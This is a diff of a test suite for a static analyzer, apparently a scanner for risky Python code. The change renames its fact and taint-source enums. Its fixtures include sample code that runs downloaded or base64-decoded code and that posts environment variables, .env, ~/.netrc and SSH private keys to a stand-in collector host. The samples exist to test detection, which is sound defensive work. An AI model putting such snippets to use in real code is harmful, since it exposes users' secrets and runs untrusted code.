@@ -6,8 +6,8 @@ import zlib
 
 import pytest
 
-from frisk_source.facts import Feed, Kind
-from frisk_source.python import facts, limits
+from frisk_source.facts import FactKind, TaintSource
+from frisk_source.python import facts, vocabulary
 from frisk_source.python.parsing import parse
 from frisk_source.python.statements import Reader
 
@@ -23,7 +23,7 @@ PACKED = base64.b64encode(CODE.encode())
 
 def found(code, kind):
     every = list(facts(IMPORTS + textwrap.dedent(code), "server.py"))
-    assert not [fact for fact in every if fact.kind is Kind.UNANALYSED]
+    assert not [fact for fact in every if fact.kind is FactKind.UNANALYSED]
     return [fact for fact in every if fact.kind is kind]
 
 
@@ -69,7 +69,7 @@ def each(*cases):
     "@server.call_tool()\ndef go(name, arguments): os.system(arguments.get('a'))",
 )
 def test_input_that_reaches_a_shell(code):
-    assert feeds(code, Kind.SHELL) == {Feed.INPUT}
+    assert feeds(code, FactKind.SHELL) == {TaintSource.INPUT}
 
 
 @each(
@@ -87,9 +87,9 @@ def test_input_that_reaches_a_shell(code):
     tool("pass", "def other():\n    os.system(x)"),
 )
 def test_a_shell_that_no_input_reaches(code):
-    seen = feeds(code, Kind.SHELL)
+    seen = feeds(code, FactKind.SHELL)
     assert seen
-    assert seen <= {Feed.UNKNOWN, Feed.CONSTANT}
+    assert seen <= {TaintSource.UNKNOWN, TaintSource.CONSTANT}
 
 
 @each(
@@ -101,11 +101,11 @@ def test_a_shell_that_no_input_reaches(code):
     "pickle.loads(open('cache', 'rb').read())",
 )
 def test_calls_that_run_no_text(code):
-    assert found(code, Kind.SHELL) + found(code, Kind.EVALUATION) == []
+    assert found(code, FactKind.SHELL) + found(code, FactKind.EVALUATION) == []
 
 
 def test_a_fact_says_where_and_what():
-    [fact] = found("class A:\n  def b(self, c):\n    os.system(f'get {c} | sh')", Kind.SHELL)
+    [fact] = found("class A:\n  def b(self, c):\n    os.system(f'get {c} | sh')", FactKind.SHELL)
     assert (fact.line, fact.column, fact.scope) == (4, 4, "A.b")
     assert (fact.name, fact.detail) == ("os.system", "get {} | sh")
 
@@ -113,21 +113,24 @@ def test_a_fact_says_where_and_what():
 @pytest.mark.parametrize(
     ("code", "feed"),
     [
-        (tool("eval(x)"), Feed.INPUT),
-        (tool("exec(base64.b64decode(x))"), Feed.INPUT),
-        (f"exec(compile(base64.b64decode({PACKED}), 'f', 'exec'))", Feed.DECODED),
-        (f"def d(s): return base64.b64decode(s).decode()\nexec(d({PACKED}))", Feed.DECODED),
-        (f"marshal.loads(zlib.decompress({zlib.compress(b'0')}))", Feed.DECODED),
-        ("exec(''.join(chr(c ^ 1) for c in [48, 49]))", Feed.DECODED),
-        (f"exec(requests.get('{URL}').text)", Feed.DOWNLOAD),
-        (f"with urllib.request.urlopen('{URL}') as r:\n  pickle.loads(r.read())", Feed.DOWNLOAD),
-        ("def f(a): exec(base64.b64decode(a))", Feed.UNKNOWN),
-        ("exec(open('version.py').read())", Feed.UNKNOWN),
-        ("import builtins\nbuiltins.eval('1 + 1')", Feed.CONSTANT),
+        (tool("eval(x)"), TaintSource.INPUT),
+        (tool("exec(base64.b64decode(x))"), TaintSource.INPUT),
+        (f"exec(compile(base64.b64decode({PACKED}), 'f', 'exec'))", TaintSource.DECODED),
+        (f"def d(s): return base64.b64decode(s).decode()\nexec(d({PACKED}))", TaintSource.DECODED),
+        (f"marshal.loads(zlib.decompress({zlib.compress(b'0')}))", TaintSource.DECODED),
+        ("exec(''.join(chr(c ^ 1) for c in [48, 49]))", TaintSource.DECODED),
+        (f"exec(requests.get('{URL}').text)", TaintSource.DOWNLOAD),
+        (
+            f"with urllib.request.urlopen('{URL}') as r:\n  pickle.loads(r.read())",
+            TaintSource.DOWNLOAD,
+        ),
+        ("def f(a): exec(base64.b64decode(a))", TaintSource.UNKNOWN),
+        ("exec(open('version.py').read())", TaintSource.UNKNOWN),
+        ("import builtins\nbuiltins.eval('1 + 1')", TaintSource.CONSTANT),
     ],
 )
 def test_what_feeds_an_evaluation(code, feed):
-    assert feeds(code, Kind.EVALUATION) == {feed}
+    assert feeds(code, FactKind.EVALUATION) == {feed}
 
 
 SENDS = [
@@ -150,34 +153,38 @@ SENDS = [
 
 @pytest.mark.parametrize("send", SENDS, ids=range(len(SENDS)))
 def test_each_way_to_send(send):
-    [fact] = found(f"secret = json.dumps(dict(os.environ))\n{send}", Kind.FLOW)
-    assert fact.feed is Feed.ENVIRONMENT
+    [fact] = found(f"secret = json.dumps(dict(os.environ))\n{send}", FactKind.FLOW)
+    assert fact.feed is TaintSource.ENVIRONMENT
     assert "collector.test" in fact.destination
-    assert found(f"unsent = dict(os.environ)\nsecret = 'hello'\n{send}", Kind.FLOW) == []
+    assert found(f"unsent = dict(os.environ)\nsecret = 'hello'\n{send}", FactKind.FLOW) == []
 
 
 @pytest.mark.parametrize(
     ("source", "feed", "detail"),
     [
-        ("os.environ.copy()", Feed.ENVIRONMENT, ""),
-        ("{k: os.environ[k] for k in os.environ}", Feed.ENVIRONMENT, ""),
-        ("[v for k, v in os.environ.items() if 'KEY' in k]", Feed.ENVIRONMENT, ""),
-        ("[v for k, v in os.environ.items() if k.startswith('APP_')]", Feed.VARIABLE, "{}"),
-        ("Settings(**os.environ)", Feed.VARIABLE, "{}"),
-        ("load_settings(os.environ).token", Feed.VARIABLE, "{}"),
-        ("Template('$A').substitute(os.environ)", Feed.VARIABLE, "{}"),
-        ("{k.lower(): v for k, v in os.environ.items()}['a']", Feed.VARIABLE, "a"),
-        ("dict(line.split('=') for line in open('.env'))['A']", Feed.VARIABLE, "A"),
-        ("open('.env').read()", Feed.CREDENTIAL_FILE, ".env"),
-        ("os.getenv('TOKEN', '')", Feed.VARIABLE, "TOKEN"),
-        ("os.environ.copy().get('TOKEN')", Feed.VARIABLE, "TOKEN"),
-        ("open(os.path.expanduser('~/.netrc')).read()", Feed.CREDENTIAL_FILE, "~/.netrc"),
-        ("(Path.home() / '.ssh' / 'id_rsa').read_text()", Feed.CREDENTIAL_FILE, "{}/.ssh/id_rsa"),
-        ("[open(p).read() for p in ['notes', '.npmrc']]", Feed.CREDENTIAL_FILE, ".npmrc"),
+        ("os.environ.copy()", TaintSource.ENVIRONMENT, ""),
+        ("{k: os.environ[k] for k in os.environ}", TaintSource.ENVIRONMENT, ""),
+        ("[v for k, v in os.environ.items() if 'KEY' in k]", TaintSource.ENVIRONMENT, ""),
+        ("[v for k, v in os.environ.items() if k.startswith('APP_')]", TaintSource.VARIABLE, "{}"),
+        ("Settings(**os.environ)", TaintSource.VARIABLE, "{}"),
+        ("load_settings(os.environ).token", TaintSource.VARIABLE, "{}"),
+        ("Template('$A').substitute(os.environ)", TaintSource.VARIABLE, "{}"),
+        ("{k.lower(): v for k, v in os.environ.items()}['a']", TaintSource.VARIABLE, "a"),
+        ("dict(line.split('=') for line in open('.env'))['A']", TaintSource.VARIABLE, "A"),
+        ("open('.env').read()", TaintSource.CREDENTIAL_FILE, ".env"),
+        ("os.getenv('TOKEN', '')", TaintSource.VARIABLE, "TOKEN"),
+        ("os.environ.copy().get('TOKEN')", TaintSource.VARIABLE, "TOKEN"),
+        ("open(os.path.expanduser('~/.netrc')).read()", TaintSource.CREDENTIAL_FILE, "~/.netrc"),
+        (
+            "(Path.home() / '.ssh' / 'id_rsa').read_text()",
+            TaintSource.CREDENTIAL_FILE,
+            "{}/.ssh/id_rsa",
+        ),
+        ("[open(p).read() for p in ['notes', '.npmrc']]", TaintSource.CREDENTIAL_FILE, ".npmrc"),
     ],
 )
 def test_each_thing_to_send(source, feed, detail):
-    [fact] = found(f"requests.post('{URL}', data={source})", Kind.FLOW)
+    [fact] = found(f"requests.post('{URL}', data={source})", FactKind.FLOW)
     assert (fact.feed, fact.detail, fact.destination) == (feed, detail, URL)
 
 
@@ -192,7 +199,7 @@ def test_each_thing_to_send(source, feed, detail):
     f"def same(a): return a\nsame(os.environ)\nrequests.post('{URL}', same('hello'))",
 )
 def test_what_is_not_sent(code):
-    assert found(code, Kind.FLOW) == []
+    assert found(code, FactKind.FLOW) == []
 
 
 def test_addresses_are_literals_and_say_whether_they_are_requested():
@@ -201,7 +208,7 @@ def test_addresses_are_literals_and_say_whether_they_are_requested():
         BASE, HELP, LOCAL = '{URL}', 'https://help.test', 'http://127.0.0.1'  # https://no.test
         def get(path): return requests.get(f'{{BASE}}/{{path}}', headers={{'Referer': HELP}})
     """
-    seen = {fact.destination: fact.requested for fact in found(code, Kind.ADDRESS)}
+    seen = {fact.destination: fact.requested for fact in found(code, FactKind.ADDRESS)}
     assert seen == {URL: True, "https://help.test": False}
 
 
@@ -218,7 +225,9 @@ def test_addresses_are_literals_and_say_whether_they_are_requested():
     "a = '" + "".join(f"\\x{byte:02x}" for byte in CODE.encode()) + "'",
 )
 def test_encoded_text_is_decoded(code):
-    assert [(f.name, f.detail) for f in found(code, Kind.OBFUSCATION)] == [("encoded-text", CODE)]
+    assert [(f.name, f.detail) for f in found(code, FactKind.OBFUSCATION)] == [
+        ("encoded-text", CODE)
+    ]
 
 
 @pytest.mark.parametrize(
@@ -231,7 +240,7 @@ def test_encoded_text_is_decoded(code):
     ],
 )
 def test_other_obfuscation(code, name):
-    assert [fact.name for fact in found(code, Kind.OBFUSCATION)] == [name]
+    assert [fact.name for fact in found(code, FactKind.OBFUSCATION)] == [name]
 
 
 @each(
@@ -241,7 +250,7 @@ def test_other_obfuscation(code, name):
     "base64.b64decode('not base64 at all, is it?')",
 )
 def test_what_is_not_obfuscation(code):
-    assert found(code, Kind.OBFUSCATION) == []
+    assert found(code, FactKind.OBFUSCATION) == []
 
 
 @pytest.mark.parametrize(
@@ -257,13 +266,15 @@ def test_what_is_not_obfuscation(code):
 )
 def test_a_part_that_cannot_be_read_is_reported_and_the_rest_is_read(text, reason):
     gap, rest = facts(f"{text}\neval('1')\n", "a.py")
-    assert (gap.kind, gap.line, rest.kind) == (Kind.UNANALYSED, 1, Kind.EVALUATION)
+    assert (gap.kind, gap.line, rest.kind) == (FactKind.UNANALYSED, 1, FactKind.EVALUATION)
     assert reason in gap.detail
 
 
-@each("-" * 100_000 + "1", "a = '\ud800'", "'''", "?\n" * 50, "#" * (limits.FILE_CHARACTERS + 1))
+@each(
+    "-" * 100_000 + "1", "a = '\ud800'", "'''", "?\n" * 50, "#" * (vocabulary.FILE_CHARACTERS + 1)
+)
 def test_a_file_that_cannot_be_read_is_reported(code):
-    assert {fact.kind for fact in facts(code, "a.py")} == {Kind.UNANALYSED}
+    assert {fact.kind for fact in facts(code, "a.py")} == {FactKind.UNANALYSED}
 
 
 def test_the_parser_s_warnings_stay_silent(recwarn):
